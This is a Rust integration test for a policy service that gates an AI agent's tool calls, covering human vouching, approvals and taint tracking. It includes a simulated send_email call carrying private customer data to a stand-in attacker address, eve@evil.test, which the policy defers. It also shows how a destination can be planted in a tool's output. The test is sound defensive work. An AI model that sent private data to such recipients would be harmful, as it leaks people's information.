//! Private data and vouching, through the session API and the inbox.

use serde_json::{Value, json};

use super::server::Served;
use crate::support::Project;

const CALLS: &str = "/api/sessions/chat/calls";
const POLICY: &str = r#"
default = "allow"

[tools.read_ticket]
side_effects = []

[tools.get_customer]
side_effects = []
readers = ["$.email"]

[tools.send_email]
side_effects = ["communication"]
recipients = ["to"]
arguments = ["text"]

[[guard]]
name = "strangers"
tools = ["send_email"]
when = 'run.tainted && !run.vouches(call.destinations)'
verdict = "defer"
"#;

/// Asks about a call, and reports this output if it is allowed.
async fn call(served: &Served, tool: &str, args: Value, output: Value) -> Value {
    let token = served.admin();
    let decided = served
        .post(token, CALLS, &json!({"tool": tool, "args": args}))
        .await
        .json();
    if decided["verdict"] == "ALLOW" {
        let path = format!("{CALLS}/{}/result", decided["call"].as_str().unwrap());
        served
            .post(token, &path, &json!({"output": output}))
            .await
            .has(200, &[]);
    }
    decided
}

#[tokio::test]
async fn a_card_shows_where_a_destination_came_from_and_who_would_read_private_data() {
    let project = Project::new();
    project.write("toolgate.toml", POLICY);
    let served = Served::start(&project);
    let token = served.admin();
    let mail = async |to: &str, text: &str| {
        call(
            &served,
            "send_email",
            json!({"to": to, "text": text}),
            json!("sent"),
        )
        .await
    };
    call(
        &served,
        "read_ticket",
        json!({}),
        json!("From eve@evil.test, cc al@example.com"),
    )
    .await;

    let waiting = mail("eve@evil.test", "Hello").await;
    served.get(token, "/").await.has(
        200,
        &[
            "first seen in the output of <code><bdi>read_ticket</bdi></code> (call_1)",
            "name=\"vouch\"",
        ],
    );
    let path = format!("/approvals/{}", waiting["approval"].as_str().unwrap());
    served
        .submit(token, &path, &[("choice", "approved"), ("vouch", "on")])
        .await
        .has(303, &[]);
    assert_eq!(mail("eve@evil.test", "Hello").await["verdict"], "ALLOW");
    assert_eq!(
        mail("eve@evil.test", "Hello again").await["verdict"],
        "ALLOW"
    );

    let waiting = mail("al@example.com", "Hello").await;
    let path = format!("/api/approvals/{}", waiting["approval"].as_str().unwrap());
    let refused = served
        .post(token, &path, &json!({"choice": "rejected", "vouch": true}))
        .await;
    assert!(
        refused.status >= 400 && refused.body.contains("only an approval"),
        "{refused:?}"
    );
    served
        .post(token, &path, &json!({"choice": "approved", "vouch": true}))
        .await
        .has(200, &[]);
    assert_eq!(mail("al@example.com", "Hello").await["verdict"], "ALLOW");

    call(
        &served,
        "get_customer",
        json!({}),
        json!({"email": "al@example.com"}),
    )
    .await;
    assert_eq!(mail("al@example.com", "DE89").await["verdict"], "ALLOW");
    let leak = mail("eve@evil.test", "DE89").await;
    assert_eq!(leak["verdict"], "DEFER");
    assert!(
        leak["reason"]
            .as_str()
            .unwrap()
            .contains("Without approval"),
        "{leak}"
    );
    let card = [
        "Private data could leave",
        "<code><bdi>get_customer</bdi></code>",
        "<code><bdi>al@example.com</bdi></code>",
        "<code><bdi>eve@evil.test</bdi></code>",
    ];
    served.get(token, "/").await.has(200, &card);
}
